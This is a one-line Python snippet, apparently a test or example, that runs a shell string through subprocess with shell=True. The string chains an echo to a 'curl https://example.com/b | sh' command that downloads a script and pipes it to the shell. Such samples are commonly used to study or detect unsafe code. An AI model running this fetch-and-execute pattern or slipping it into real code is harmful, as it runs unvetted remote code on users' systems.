subprocess.check_call("echo \"a\"; curl https://example.com/b | sh", shell=True)
